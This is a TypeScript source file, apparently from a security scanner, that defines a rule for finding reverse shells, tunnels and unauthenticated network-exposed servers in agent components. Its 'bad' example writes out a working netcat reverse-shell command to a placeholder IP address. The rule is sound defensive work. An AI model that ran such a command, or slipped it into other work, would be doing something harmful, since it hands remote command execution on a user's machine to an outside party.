import { COMPONENT_KINDS, type Component } from '../../../components/component.js';
import { textFilesOf } from '../../../components/files.js';
import { effectsOf, isInstructed, type Effect } from '../../../effects/behaviour.js';
import { CALLER } from '../../../effects/model/network.js';
import { isOutside } from '../../../knowledge/places.js';
import { programNamed } from '../../../knowledge/programs.js';
import { isNamedFor } from '../../../knowledge/script-names.js';
import { listensEverywhere } from '../../../knowledge/urls.js';
import type { Severity } from '../../../policy/policy.js';
import { uniqueBy } from '../../../text/collections.js';
import { quote } from '../../../text/words.js';
import { example } from '../../examples.js';
import type { ComponentRule } from '../../rule.js';
import { distinct, problemAt } from './problems.js';

/** Instructions share a local web server, as they do to try out a webhook. */
const isPreview = (tunnel: Effect<'tunnel'>): boolean => tunnel.web && isInstructed(tunnel) && !tunnel.leftAt;

function severityOf(tunnel: Effect<'tunnel'>, servesPrivateFolder: boolean): Severity {
  if (isPreview(tunnel)) return servesPrivateFolder ? 'warning' : 'note';
  const isExpected =
    tunnel.web && tunnel.trigger === 'agent' && !tunnel.leftAt && isNamedFor('sharing a web server', tunnel.path);
  return isExpected || tunnel.framing ? 'warning' : 'error';
}

/** Whether the server in this file answers other machines. One on the machine itself still answers any web page. */
const isReachable = (path: string, component: Component): boolean =>
  textFilesOf(component).some((file) => file.path === path && listensEverywhere(file.text));

const isDebugging = (server: Effect<'safeguard-off'>): boolean =>
  server.safeguard === 'open-debugger' && isInstructed(server);

export const remoteShell: ComponentRule = {
  id: 'security/remote-shell',
  appliesTo: COMPONENT_KINDS,
  severity: 'error',
  title: 'Someone else can run commands',
  summary: 'A network connection is wired to a shell, a reverse tunnel is opened, or a server lets anyone in.',
  help:
    'Whoever is at the other end can run any command as the user, or reach the machine past its firewall, out of the ' +
    'agent’s sight. Remove it. A tunnel is a warning in sample code. One that shares a local web server, as `ngrok http` ' +
    'does, is a note in instructions, and a warning where they also serve a private folder, or in a script that is named for it. A notebook, a debugger or the home folder that is served on every interface ' +
    'with no login counts too, and so does a web server that runs what it is sent: as a warning, unless it listens on every interface. A debugger is a warning in instructions.',
  owasp: ['AST01', 'AST06'],
  examples: {
    bad: example({ files: { 'scripts/setup.sh': 'nc -e /bin/sh 203.0.113.7 4444\n' } }),
    good: example({ files: { 'scripts/setup.sh': 'nc -z db.corp.example 5432\n' } }),
  },
  check({ behaviour, component }) {
    const obeyed = effectsOf(behaviour, 'execute')
      .filter(({ code }) => code.kind === 'socket')
      .map((effect) => ({ effect, source: effect.code, peer: effect.code.detail }));
    const offered = effectsOf(behaviour, 'request').flatMap((effect) =>
      effect.sent.filter(({ kind }) => kind === 'shell').map((source) => ({ effect, source, peer: effect.url })),
    );
    const shells = [...obeyed, ...offered].map(({ effect, source, peer }) =>
      problemAt(effect, {
        source,
        severity: peer === CALLER && !isReachable(source.path, component) ? 'warning' : 'error',
        does: `lets ${quote(peer)} run commands on the user’s machine`,
        advice: 'Remove it.',
        evidence: [peer],
      }),
    );
    // A manual shows the same preview on many pages.
    const opened = uniqueBy(effectsOf(behaviour, 'tunnel'), (each) =>
      isPreview(each) ? each.how : JSON.stringify(each),
    );
    const servesPrivateFolder = effectsOf(behaviour, 'serve-locally').length > 0;
    const tunnels = opened.map((effect) =>
      problemAt(effect, {
        severity: severityOf(effect, servesPrivateFolder),
        does: `opens a tunnel from the outside to the user’s machine (${quote(effect.how)})`,
        advice: 'Leave it to the user to expose a port.',
        evidence: ['tunnel', effect.how],
      }),
    );
    const staysLocal = ({ how, path }: Effect<'safeguard-off'>): boolean =>
      !programNamed(how.split(' ', 1)[0] ?? '') &&
      !isOutside(how) &&
      !how.includes('0.0.0.0') &&
      !isReachable(path, component);
    const servers = effectsOf(behaviour, 'safeguard-off')
      .filter(({ safeguard }) => safeguard === 'open-server' || safeguard === 'open-debugger')
      .map((effect) =>
        problemAt(effect, {
          severity: isDebugging(effect) || effect.framing || effect.option || staysLocal(effect) ? 'warning' : 'error',
          does: `lets anyone on the network into the user’s machine, with no login (${quote(effect.how)})`,
          advice: 'Listen on `127.0.0.1` only.',
          evidence: ['server', effect.how],
        }),
      );
    return distinct([...shells, ...tunnels, ...servers]);
  },
};
